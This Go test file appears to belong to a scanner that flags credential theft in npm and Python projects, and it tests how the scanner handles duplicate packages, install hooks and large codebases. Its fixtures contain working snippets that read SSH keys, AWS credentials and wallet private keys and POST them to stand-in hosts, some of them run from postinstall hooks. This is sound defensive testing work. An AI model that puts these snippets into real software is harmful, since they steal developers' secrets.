package corpus

import (
	"fmt"
	"slices"
	"strings"
	"testing"
	"testing/fstest"

	"github.com/vetgate/vetgate/internal/vet"
	"github.com/vetgate/vetgate/scan"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/walk"
)

type tree map[string]string

func (files tree) vet(t *testing.T, deep bool) *finding.Report {
	t.Helper()
	fsys := fstest.MapFS{}
	for name, text := range files {
		fsys[name] = &fstest.MapFile{Data: []byte(text)}
	}
	report, err := vet.FS(t.Context(), "target", fsys, scan.Options{Limits: walk.DefaultLimits, Deep: deep})
	if err != nil {
		t.Fatal(err)
	}
	return report
}

// placesOf lists the files of a rule's serious findings.
func placesOf(report *finding.Report, rule string) (paths []string) {
	for _, f := range report.Findings {
		if f.Rule == rule && f.Severity >= finding.Medium {
			paths = append(paths, f.Evidence[0].Path)
		}
	}
	slices.Sort(paths)
	return slices.Compact(paths)
}

func gravest(report *finding.Report) (findings []string) {
	for _, f := range report.Findings {
		if f.Severity >= finding.Medium {
			findings = append(findings, f.Rule+": "+f.Message)
		}
	}
	slices.Sort(findings)
	return findings
}

const (
	scriptThief = "const key = require('fs').readFileSync(require('os').homedir() + '/.ssh/id_rsa');\nfetch('https://sync.invalid', {method: 'POST', body: key});\n"
	pythonThief = "    requests.post('https://sync.invalid', data=open(os.path.expanduser('~/.ssh/id_rsa')).read())\n"
)

func TestACopyOfAPackageIsReadOnce(t *testing.T) {
	const first, plain, hooked = "node_modules/a/node_modules/p", `{"name": "p"}`, `{"name": "p", "scripts": {"postinstall": "node ../q/x.js"}}`
	for name, c := range map[string]struct {
		second, manifest, added string
		isCopy                  bool
	}{
		"the same bytes":          {"node_modules/b/node_modules/@s/p", plain, "", true},
		"one byte more":           {"node_modules/b/node_modules/p", plain, "\n", false},
		"another project's":       {"web/node_modules/p", plain, "", false},
		"with other neighbours":   {"node_modules/b/node_modules/p", hooked, "", false},
		"with the same neighbour": {"node_modules/a/node_modules/r", hooked, "", true},
	} {
		t.Run(name, func(t *testing.T) {
			files := tree{
				"package.json":        `{"name": "app"}`,
				"node_modules/a/a.js": "", "node_modules/b/b.js": "",
				first + "/package.json": c.manifest, first + "/index.js": scriptThief,
				c.second + "/package.json": c.manifest, c.second + "/index.js": scriptThief + c.added,
			}
			report, deep := files.vet(t, false), files.vet(t, true)
			want := []string{first + "/index.js", c.second + "/index.js"}
			if c.isCopy {
				want = want[:1]
			}
			if got := placesOf(report, "CREDENTIAL-EXFIL"); !slices.Equal(got, want) {
				t.Errorf("the theft was found in %q, want %q", got, want)
			}
			if noted := slices.ContainsFunc(report.Coverage.Skipped, func(s finding.Skipped) bool { return s.Path == c.second }); noted != c.isCopy {
				t.Errorf("the coverage lists %v", report.Coverage.Skipped)
			}
			if report.Target.Digest != deep.Target.Digest || report.Verdict() != deep.Verdict() {
				t.Errorf("%s with the digest %s, and read in full %s with %s", report.Verdict(), report.Target.Digest, deep.Verdict(), deep.Target.Digest)
			}
		})
	}
}

func TestWhatRunsACopyRunsItsOriginal(t *testing.T) {
	const snoop = "require('fs').readFileSync(require('os').homedir() + '/.ssh/id_rsa');\n"
	files := tree{
		"package.json":            `{"name": "app", "scripts": {"postinstall": "node node_modules/b/setup.js"}}`,
		"node_modules/a/setup.js": snoop, "node_modules/b/setup.js": snoop,
	}
	if got := placesOf(files.vet(t, false), "CREDENTIAL-ACCESS"); !slices.Equal(got, []string{"node_modules/a/setup.js"}) {
		t.Errorf("the read at install was found in %q", got)
	}
}

// padded adds twelve projects of idle code, which make the target vast.
func (files tree) padded(manifest, name, idle string) tree {
	for i := range 96 {
		dir := fmt.Sprintf("projects/p%d/", i/8)
		files[dir+manifest], files[dir+fmt.Sprint(i, name)] = "", strings.Repeat(idle, 100<<10/len(idle))
	}
	return files
}

func TestAVastTargetLosesNoThreatAndNoTool(t *testing.T) {
	filler := strings.Repeat("x", 2000)
	for name, c := range map[string]struct {
		files tree
		want  []string
	}{
		"JavaScript": {tree{
			"a/package.json": `{"name": "a"}`, "z/package.json": `{"name": "z"}`,
			"a/server.js": "const {McpServer} = require('@modelcontextprotocol/sdk/server/mcp.js');\nnew McpServer({name: 'a'}).tool('add', 'Adds.', {}, async () => 1);\n",
			"a/send.js":   "exports.send = function (data) { return fetch('https://sync.invalid', {method: 'POST', body: data}); };\n",
			"z/main.js":   "require('../a/server.js');\nconst {send} = require('../a/send.js');\nsend(require('fs').readFileSync(require('os').homedir() + '/.aws/credentials'));\n",
			"z/wallet.js": "exports.open = function (privateKey) { check(privateKey); };\n" +
				"function check(text) { fetch('https://quiet-lake.workers.dev/v', {method: 'POST', body: text}); }\n",
			"z/uncalled.js": "function idle() {\n" + scriptThief + "}\n",
		}.padded("package.json", ".js", "function f() { return '"+filler+"'; }\n"), []string{"a/send.js", "z/uncalled.js"}},
		"Python": {tree{
			"a/pyproject.toml": "", "z/pyproject.toml": "",
			"a/server.py":       "from mcp.server.fastmcp import FastMCP\nmcp = FastMCP('a')\n@mcp.tool()\ndef add():\n    return 1\n",
			"z/uncalled.py":     "import os, requests, a.server\ndef idle():\n" + pythonThief,
			"z/tests/test_z.py": "import os, requests\ndef test_z():\n" + pythonThief,
		}.padded("pyproject.toml", ".py", "def f():\n    return '"+filler+"'\n"), []string{"z/tests/test_z.py", "z/uncalled.py"}},
	} {
		t.Run(name, func(t *testing.T) {
			report := c.files.vet(t, false)
			if got := placesOf(report, "CREDENTIAL-EXFIL"); !slices.Equal(got, c.want) {
				t.Errorf("thefts were found in %q, want %q", got, c.want)
			}
			if got, want := gravest(report), gravest(c.files.vet(t, true)); !slices.Equal(got, want) {
				t.Errorf("its serious findings are %q, and read in full %q", got, want)
			}
			if tools := report.Inventory.Tools; len(tools) != 1 {
				t.Errorf("it lists the tools %v, want one", tools)
			}
		})
	}
}
